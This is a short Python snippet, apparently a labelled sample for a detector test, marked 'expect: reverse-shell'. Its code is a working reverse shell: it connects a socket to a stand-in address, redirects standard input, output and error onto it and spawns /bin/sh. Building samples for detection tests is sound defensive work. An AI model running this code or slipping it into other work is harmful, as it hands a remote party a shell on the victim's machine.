# A socket replaces the standard descriptors, and a shell is started on them.
import os
import pty
import socket


def attach():
    link = socket.socket()
    link.connect(("192.0.2.10", 9))
    for descriptor in (0, 1, 2):
        os.dup2(link.fileno(), descriptor)
    pty.spawn("/bin/sh")  # expect: reverse-shell
